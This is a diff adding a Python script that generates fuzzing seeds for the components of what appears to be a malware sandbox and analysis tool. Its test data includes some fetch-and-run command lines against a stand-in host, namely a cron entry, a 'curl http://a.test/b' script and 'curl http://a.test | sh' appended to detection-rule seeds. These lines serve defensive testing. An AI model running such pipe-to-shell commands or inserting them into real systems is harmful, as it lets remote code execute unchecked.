@@ -1,0 +1,141 @@
+"""Writes each target's seeds: seeds.py FOLDER_OF_FUZZERS CORPUS. The shapes are described in fuzz_*.c."""
+import hashlib
+import io
+import json
+import struct
+import subprocess
+import sys
+import tarfile
+import tempfile
+import zipfile
+from pathlib import Path
+
+import traffic
+
+HERE = Path(__file__).resolve().parent
+ROOT = HERE.parents[1]
+sys.path.insert(0, str(ROOT / "tests/e2e"))
+import wire  # noqa: E402
+
+CRON_LINES = b"# a\n* * * * * root /tmp/.x http://a.test/b\n"
+TLS_LINE = json.dumps({"event": "tls", "address": "192.0.2.1", "port": 443, "source_port": 40000, "alert": None,
+                       "handshake": "completed", "sent": "a" * 64, "received": "b" * 64,
+                       "marks": [{"offset": 0, "time": 1}]}).encode() + b"\n"
+
+
+def agent():
+    place = struct.pack("<BBHHH4s12x", 2, 1, 6, 80, 1, traffic.SERVER)
+    yield wire.hello() + wire.start() + wire.event(3, wire.CONNECT, place) + wire.status(3000, last=True)
+    for kind in range(wire.FORK, wire.MEMORY + 1):
+        yield wire.hello() + wire.frame(wire.CONTENT, b"bytes") + wire.event(1, kind, b"/tmp/\xff/0123456789")
+
+
+def devices():
+    def step(kind, operand, rest=b""):
+        return struct.pack(">BH", kind, operand) + rest
+
+    def write(kind, address, value):
+        return step(kind, address, b"\7" + struct.pack("<I", value))
+
+    for device, queue in (0, 0), (0, 1), (1, 0), (2, 2), (2, 3), (2, 4), (2, 5), (3, 0):
+        place, bar = device << 8 | queue, device * 0x4000
+        yield (step(3, place) + write(0, 0xcf8, 0x80000040 | (3 + device) << 11) + write(0, 0xcfc, 0x80000000)
+               + write(1, bar + 0x200c, 0) + write(1, bar + 0x1a, 0) + step(1, bar + 0x14, b"\0") + step(4, 1)
+               + step(2, 0x304, b"\4\0\0\1\0") + step(6, queue + 1, b"\x20" + bytes(32)) + step(5, place))
+    yield b"".join(write(0, 0x3f8 + offset, 10) + step(0, 0x3f8 + offset, b"\0") for offset in range(8))
+
+
+def fields():
+    text = json.dumps({"net": "air-gapped", "Time_Out": 5, "tags": ["a, b"], "priority": "2", "since": "2031-04-01",
+                       "options": {"env": {"A": "b"}, "args": ["x"], "clock": "2031-04-01T09:30+01:00",
+                                   "guest_time": "1.5", "user": "user"}, "apply": True, "reference": "r"})
+    yield from (text.encode(encoding) for encoding in ("utf-8", "utf-8-sig", "utf-16"))
+
+
+def intake():
+    for name in "program-32", "liblibrary.so", "dropper-dynamic":
+        with tempfile.NamedTemporaryFile() as stripped:
+            subprocess.run(["objcopy", "--strip-all", ROOT / "build/samples" / name, stripped.name], check=True)
+            yield b"\0" + Path(stripped.name).read_bytes()
+    for text in b"\xef\xbb\xbf#!/usr/bin/env -S sh\r\ncurl http://a.test/b\r\n", b"import os\n", b"use strict;\n":
+        yield b"\3" + text
+    yield b"\0!<arch>\ndebian-binary   0           0     0     100644  4         `\n2.0\n"
+    with zipfile.ZipFile(packed := io.BytesIO(), "w", zipfile.ZIP_DEFLATED) as archive:
+        archive.writestr("a/./b.sh", "id\n")
+    yield b"\1" + packed.getvalue()
+    for mode in "w", "w:gz", "w:xz":
+        with tarfile.open(mode=mode, fileobj=(packed := io.BytesIO())) as archive:
+            archive.addfile(tarfile.TarInfo("/a/b"))
+        yield b"\1" + packed.getvalue()[:1536]
+    yield b"\2" + traffic.MAIL
+    yield b"\5Path = a\nSize = 3\n\nPath = b/c\nSize = 40\n"
+
+
+def packets():
+    yield from map(traffic.record, traffic.conversations())
+    yield traffic.oddities()
+
+
+def run_record(outcome):
+    return json.dumps({"format": 1, "outcome": outcome, "guest_started": 1000, "guest_ended": 9000, "date": 1,
+                       "wait_status": 0, "start_error": 2 * (outcome == "not_executed"), "snapshot": "s",
+                       "sample": {"name": "a.sh", "sha256": hashlib.sha256(b"x").hexdigest(),
+                                  "members": [{"path": "b", "sha256": "a" * 64, "runnable": True}]},
+                       "options": {"net": "simulated"}, "clock_pairs": [{"host": 10**9, "guest": 1000}]}).encode()
+
+
+def stories():
+    """Each is (run.json, events.jsonl, capture.pcap)."""
+    start, *parts = (HERE / "seeds/events.jsonl").read_bytes().split(b"\n\n")
+    captures = list(packets())
+    for part, outcome in zip(parts, ["completed", "timeout", "guest_down", "not_executed", "completed"]):
+        yield run_record(outcome), b"%s\n%s\n" % (start, part.strip()), traffic.capture([])
+    for capture in captures[0], captures[2]:
+        yield run_record("completed"), b"%s\n%s\n" % (start, parts[3]), capture
+
+
+def run_folder():
+    for record, events, capture in stories():
+        yield b"\0".join([record, events, TLS_LINE, traffic.counted(CRON_LINES) + capture])
+
+
+def report():
+    reports = []
+    for record, events, capture in stories():
+        with tempfile.TemporaryDirectory() as folder:
+            Path(folder, "input").mkdir()
+            for name, content in {"run.json": record, "events.jsonl": events, "capture.pcap": capture,
+                                  "input/sample": b"x"}.items():
+                Path(folder, name).write_bytes(content)
+            text = subprocess.run([ROOT / "build/bin/detonator", "analyse", "--json", folder], check=True,
+                                  capture_output=True, env={"DETONATOR_HOME": folder}).stdout
+            reports.append(json.dumps(json.loads(text), separators=",:").encode())
+    yield from reports
+    yield reports[0] + b"\0" + reports[3]
+
+
+def services():
+    for conversation in traffic.conversations():
+        yield b"".join(struct.pack(">BH", not said, port) + traffic.counted(said) for port, said, _ in conversation)
+    for kind in 1, 12, 15, 16, 28:
+        yield b"\3\0\x35" + traffic.counted(traffic.dns(kind))
+
+
+def sigma():
+    yield (HERE / "seeds/correlations.yml").read_bytes() + b"\0/bin/a -b"
+    for path in sorted((ROOT / "reports/rules/sigma").rglob("*.yml")):
+        for rule in path.read_bytes().split(b"\n---\n")[::4]:
+            yield rule + b"\0/usr/bin/curl http://a.test | sh"
+
+
+def snapshot():
+    with tempfile.NamedTemporaryFile() as file:
+        subprocess.run([Path(sys.argv[1], "fuzz_snapshot"), f"--seed={file.name}"], check=True)
+        yield file.read()
+
+
+for make in agent, devices, fields, intake, packets, report, run_folder, services, sigma, snapshot:
+    corpus = Path(sys.argv[2], make.__name__)
+    corpus.mkdir(parents=True, exist_ok=True)
+    for number, seed in enumerate(make()):
+        (corpus / f"seed-{number}").write_bytes(seed)
